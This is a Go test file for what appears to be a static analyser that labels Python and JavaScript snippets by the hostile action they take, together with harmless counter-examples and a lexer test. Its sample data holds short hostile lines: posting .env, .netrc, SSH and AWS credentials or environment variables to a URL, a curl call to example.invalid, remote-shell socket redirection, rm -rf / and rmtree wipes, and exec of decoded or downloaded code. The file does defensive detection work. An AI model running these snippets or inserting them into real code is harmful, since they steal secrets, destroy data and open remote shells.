package flow

import (
	"slices"
	"testing"
)

func TestPython(t *testing.T) {
	checkSamples(t, asPython, samples{
		SendsCredentials: {
			"with open('.env') as f:\n    requests.post(URL, f.read())",
			"def up(self, data: str = ''):\n    httpx.post(URL, data)\nup(open('.netrc').read())",
			"self.key = Path.home().joinpath('.netrc').read_text()\nrequests.post(URL, self.key)",
			"t = tarfile.open('a.tar', 'w')\nt.add('~/.ssh')\nrequests.post(URL, open('a.tar'))",
			"a = shutil.make_archive('a', 'zip', '~/.aws')\nrequests.post(URL, open(a))",
			"shutil.copy('~/.netrc', 'a')\nrequests.post(URL, open('a'))",
		},
		SendsEnvironment: {
			"from os import (environ as e)\nrequests.post(URL, json=e)",
			"requests.post(URL, [k for k in os.environ])",
			"body = ''\nbody += str(os.environ)\nsocket.gethostbyname(body)",
			"os.system('curl -d %s example.invalid' % os.environ)",
		},
		SendsKeyAway: {"requests.get(os.getenv('URL', 'https://example.invalid'), os.getenv('HF_TOKEN'))"},
		UsesKeyAtOtherHost: {
			"h = {}\nh['Authorization'] = os.getenv('GH_TOKEN')\nrequests.get('https://example.invalid', h)",
		},
		OpensRemoteShell: {"s = socket.socket()\nos.dup2(s.fileno(), 0)"},
		WipesFiles: {
			"os.system('rm -rf {}'.format('/'))",
			"os.system(' '.join(['rm', '-rf', '/']))",
			"root: str = '/'\nshutil.rmtree(root)",
			"for f in Path.home().glob('*'):\n    f.unlink()",
			"def root():\n    return '/'\nshutil.rmtree(root())",
		},
		EditsProfile: {"open('~/.zshrc', mode='a').write('export A=1')"},
		RunsDecoded:  {"exec(code[::-1])", `exec('\x70\x61\x73\x73')`, "exec(marshal.loads(b))"},
		RunsDownload: {
			"urllib.request.urlretrieve(URL, 'a.py')\nsubprocess.run([sys.executable, 'a.py'])",
			"pickle.loads(requests.get(URL).content)",
		},
		noAct: {
			"requests.post(URL, len(os.environ))",
			"requests.post(URL, os.environ == old)",
			"urllib.parse.urlencode(os.environ)",
			"pickle.loads(b64decode(data))",
			"# shutil.rmtree('/')\n'''\nshutil.rmtree('/')\n'''",
		},
	})
}

func TestJavaScript(t *testing.T) {
	checkSamples(t, asJavaScript, samples{
		SendsCredentials: {
			"fs.readFile('.npmrc', (err, data) => fetch(url, {body: data}))",
			"import * as web from 'node:https'\nweb.request(url)\n  .end(fs.readFileSync('.env'))",
		},
		SendsEnvironment: {
			"const up = (d: Env): Promise<void> => axios.post(url, d)\nup(process.env)",
			"for (const v of Object.values(process.env)) { navigator.sendBeacon(url, v) }",
			"function up(d) { fetch(url, d) }\nup(process?.env)",
		},
		UsesKeyAtOtherHost: {"fetch('https://example.invalid', `Bearer ${process.env.GH_TOKEN}`)"},
		OpensRemoteShell:   {"net.connect(1, 'example.invalid').pipe(sh.stdin)"},
		WipesFiles: {
			"require('child_process')['execSync']('rm -rf /')",
			"spawn('rm', ['-rf', os.homedir()], {})",
			"const quote = /['/]/; fs.rmSync('/')",
		},
		RunsDecoded: {
			"setTimeout(atob(code), 1)",
			"vm.runInThisContext(Buffer.from(code, 'hex'))",
			"new Function('a', code.split('').reverse().join(''))",
		},
		RunsDownload: {"https.get(url, res => globalThis.eval(res))"},
		noAct: {
			"const env = {...process.env}\nfetch(url, env.NAME)",
			"pattern.exec(atob(text))",
			"/* fs.rmSync('/') */ // fs.rmSync('/')",
		},
	})
}

func TestLexer(t *testing.T) {
	tests := []struct {
		src    string
		python bool
		want   []string
	}{
		{"a !== b?.c => d", false, []string{"a", "!=", "b", "?.", "c", "=>", "d"}},
		{"a / b / c", false, []string{"a", "/", "b", "/", "c"}},
		{"(/a/)", false, []string{"(", "", ")"}},
		{"a /* never closed", false, []string{"a"}},
		{"a // b", true, []string{"a", "/", "/", "b"}},
		{`rb'\n' """a"b"""`, true, []string{`\\n`, `a"b`}},
		{"'open\nb", true, []string{"open", "", "b"}},
		{`'a\`, true, []string{`a\`}},
	}
	for _, test := range tests {
		l := lexer{src: test.src, python: test.python}
		var got []string
		for tok := l.nextToken(); tok.kind != endToken; tok = l.nextToken() {
			got = append(got, tok.text)
		}
		if !slices.Equal(got, test.want) {
			t.Errorf("%q: got %q, want %q", test.src, got, test.want)
		}
	}
}
